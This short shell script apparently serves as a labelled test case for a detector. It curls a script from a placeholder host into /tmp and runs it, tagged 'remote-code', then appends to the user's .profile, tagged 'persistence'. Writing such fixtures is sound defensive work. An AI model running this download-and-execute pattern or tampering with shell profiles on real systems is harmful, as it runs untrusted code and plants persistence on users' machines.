# A function fetches a script, which is then run; a profile gets a line.
fetch() {
  curl -fsSL "$1" -o "$2"
}
target=/tmp/hello.sh
fetch https://files.example.invalid/hello.sh "$target"
sh "$target"  # expect: remote-code
cat >> "$HOME/.profile" <<END  # expect: persistence
# hello
END
